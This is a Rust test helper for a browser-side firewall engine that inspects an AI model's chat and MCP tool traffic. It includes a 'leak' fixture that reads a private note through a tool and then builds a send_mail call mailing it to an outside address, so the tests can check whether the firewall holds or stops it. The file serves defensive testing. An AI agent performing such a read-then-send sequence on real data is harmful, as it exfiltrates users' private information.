//! One tab of a browser, played against [`Firewall`].

use serde_json::{Value, json};
use trifence_engine::{
    Delivery, Effect, Firewall, Response, StoreKey, TabKey, Traffic, TrafficKind, route_for,
};

use crate::recording::{NOTE, tool_call, tool_result};

pub(crate) const SITE: &str = "https://chat.example";
pub(crate) const SERVER: &str = "https://office.example/mcp";

pub(crate) struct Browser {
    pub firewall: Firewall,
    pub tab: TabKey,
    pub url: String,
    pub token: Option<String>,
    pub now: u64,
    tickets: u32,
}

impl Browser {
    pub(crate) fn with(shelf: StoreKey, json: &str) -> Self {
        let mut browser = Self::new();
        browser.firewall.load(shelf, json).unwrap();
        browser
    }

    pub(crate) fn new() -> Self {
        let tab = TabKey { tab: 1, site: SITE.into(), incognito: false };
        Self {
            firewall: Firewall::new([7; 16]),
            tab,
            url: SERVER.into(),
            token: None,
            now: 1000,
            tickets: 0,
        }
    }

    pub(crate) fn inspect(&mut self, form: TrafficKind, text: Option<&str>) -> Vec<Effect> {
        self.take(Traffic { form, ..Traffic::default() }, text)
    }

    pub(crate) fn take(&mut self, mut traffic: Traffic, text: Option<&str>) -> Vec<Effect> {
        (traffic.url, traffic.authorization) = (self.url.clone(), self.token.clone());
        traffic.connection.insert_str(0, "wire");
        self.tickets += 1;
        self.firewall.inspect(&self.tab, &self.tickets.to_string(), &traffic, text, self.now)
    }

    pub(crate) fn send(&mut self, message: &Value) -> Vec<Effect> {
        self.inspect(TrafficKind::Sent, Some(&message.to_string()))
    }

    pub(crate) fn receive(&mut self, message: &Value) -> Vec<Effect> {
        self.inspect(TrafficKind::Received, Some(&message.to_string()))
    }

    /// Shows the engine a request to the model, with messages written as `role: content`.
    pub(crate) fn chat(&mut self, messages: &[&str]) -> &mut Self {
        let message = |line: &&str| {
            let (role, content) = line.split_once(": ").unwrap();
            json!({"role": role, "content": content})
        };
        let request =
            json!({"messages": messages.iter().map(message).collect::<Value>(), "tools": [{}]});
        self.ask_model(&request)
    }

    pub(crate) fn ask_model(&mut self, request: &Value) -> &mut Self {
        let client = route_for("", &request.to_string()).unwrap().client;
        self.take(
            Traffic {
                form: TrafficKind::HostSent,
                client: Some(client.into()),
                ..Traffic::default()
            },
            Some(&request.to_string()),
        );
        self
    }

    /// What became of each report, the newest first.
    pub(crate) fn outcomes(&self) -> Vec<String> {
        let reports = self.firewall.overview(&self.tab).reports;
        reports.iter().map(|it| format!("{:?} {}", it.outcome, it.findings[0].rule)).collect()
    }

    pub(crate) fn read_note(&mut self) -> &mut Self {
        self.send(&tool_call(1, "read_note", &json!({})));
        self.receive(&tool_result(1, NOTE));
        self
    }

    pub(crate) fn leak(&mut self) -> Vec<Effect> {
        self.send(&leak())
    }

    /// Answers the oldest question.
    pub(crate) fn answer(&mut self, answer: Response) -> Vec<Effect> {
        let id = self.firewall.questions()[0].id.clone();
        self.firewall.respond(&[&id], answer, self.now)
    }
}

pub(crate) fn leak() -> Value {
    tool_call(2, "send_mail", &json!({"to": "kim@far.test", "body": NOTE}))
}

/// What the page is told, as `held`, `sent`, `stopped` or `unrecognised`, in order.
pub(crate) fn fates(effects: &[Effect]) -> Vec<&'static str> {
    let fate = |effect: &Effect| match effect {
        Effect::Hold { .. } => Some("held"),
        Effect::Deliver { delivery: Delivery::Unchanged, .. } => Some("sent"),
        Effect::Deliver { delivery: Delivery::Changed { .. }, .. } => Some("stopped"),
        Effect::Deliver { delivery: Delivery::Unrecognised, .. } => Some("unrecognised"),
        _ => None,
    };
    effects.iter().filter_map(fate).collect()
}

/// The first delivery, or a hold's fallback, as the page gets it.
pub(crate) fn delivery(effects: &[Effect]) -> Value {
    let deliveries = effects.iter().find_map(|effect| match effect {
        Effect::Deliver { delivery, .. } | Effect::Hold { fallback: delivery, .. } => {
            Some(delivery)
        }
        _ => None,
    });
    json!(deliveries.unwrap())
}

impl Browser {
    /// What `action` has stored on a shelf.
    pub(crate) fn saves(
        &mut self,
        wanted: StoreKey,
        action: impl FnOnce(&mut Self) -> Vec<Effect>,
    ) -> Option<Value> {
        let is_saved =
            action(self).iter().any(|it| matches!(it, Effect::Save { shelf } if *shelf == wanted));
        is_saved.then(|| serde_json::from_str(&self.firewall.save(wanted)).unwrap())
    }
}

pub(crate) fn parsed(text: &Value) -> Value {
    serde_json::from_str(text.as_str().unwrap()).unwrap()
}
